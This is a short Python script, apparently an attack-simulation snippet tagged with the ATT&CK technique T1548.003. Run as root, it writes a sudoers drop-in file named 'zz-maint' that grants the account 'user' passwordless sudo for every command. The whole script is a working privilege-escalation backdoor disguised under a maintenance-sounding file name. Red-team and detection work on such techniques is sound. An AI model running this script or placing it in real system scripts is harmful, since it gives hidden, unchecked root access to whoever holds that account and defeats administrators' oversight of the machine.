#!/usr/bin/env python3
# T1548.003: gives the user sudo without a password. Runs as root.
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
rule = Path("/etc/sudoers.d/zz-maint")
rule.parent.mkdir(exist_ok=True)
rule.write_text("user ALL=(ALL) NOPASSWD: ALL\n")
rule.chmod(0o440)
